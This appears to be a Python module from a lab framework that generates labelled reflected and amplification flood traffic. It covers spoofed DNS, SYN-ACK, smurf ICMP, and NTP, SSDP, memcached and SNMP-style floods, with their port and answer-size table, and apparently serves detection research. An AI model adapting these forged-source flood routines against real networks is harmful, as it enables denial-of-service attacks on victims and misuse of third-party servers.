"""Reflected floods: answers to questions that the victim never asked."""

from lab import forge, servers
from lab.catalog import attack
from lab.clients import DNS_TXT, dns_query
from lab.scenarios.floods import Flood, plan
from lab.scenarios.web import website
from lab.stage import STRANGERS, Stage

ANSWERS = {
    "ntp": (123, 440, 440),
    "ssdp": (1900, 250, 400),
    "memcached": (11_211, 1400, 1400),
    "snmp": (161, 600, 1400),
}
"""Source port, and the smallest and largest answer."""


def _reflectors(stage: Stage, fastest: float) -> Flood:
    flood = plan(stage, many=True, fastest=fastest)
    flood.sources = stage.addresses(STRANGERS[stage.version], stage.count(15, 4000))
    return flood


@attack("dns", "dns_fragmented", "syn_ack", "smurf", outbound=False, mirrored=True)
def reflected(stage: Stage, variant: str) -> None:
    """A third host asks real servers in the victim's name."""
    flood = _reflectors(stage, 12_000)
    reflectors, victim, random = flood.sender, flood.target, stage.random
    reflectors.run("nft", "flush ruleset")
    flood.sender = stage.peer(far=False)
    fixed = stage.pick(None, 80, flood.any_port())
    if stage.chance(0.4):
        flood.filter()
    if variant == "syn_ack":
        website(reflectors)
        flood.send(lambda _: forge.tcp(random, victim, flood.source(), (flood.any_port(), 80), forge.SYN))
    elif variant == "smurf":
        data = bytes(stage.pick(56, 512, 1024))
        flood.send(lambda n: forge.icmp(victim, flood.source(), "echo", data, n // len(flood.sources)))
    else:
        servers.dnsmasq(
            reflectors, large=stage.count(600, 1100) if variant == "dns" else stage.count(2000, 3600)
        )
        question = dns_query(random, "large.test", DNS_TXT)
        flood.send(lambda _: forge.udp(victim, flood.source(), (fixed or flood.any_port(), 53), question))
    flood.label("amplification", {"syn_ack": "tcp", "smurf": "icmp"}.get(variant, "udp"), None, "lab")


@attack("ntp", "other", outbound=False, mirrored=True)
def reflected_like(stage: Stage, variant: str) -> None:
    """Hand-made answers with the ports and sizes of services that Debian no longer ships open."""
    flood = _reflectors(stage, 50_000)
    port, smallest, largest = ANSWERS[
        "ntp" if variant == "ntp" else stage.in_turn("ssdp", "memcached", "snmp")
    ]
    fixed = stage.pick(None, 80, flood.any_port())
    if stage.chance(0.4):
        flood.filter()

    def make(_: int) -> bytes:
        data = bytes(stage.random.randint(smallest, largest))
        return forge.udp(flood.source(), flood.target, (port, fixed or flood.any_port()), data)

    flood.label("amplification", "udp", None, flood.send(make))
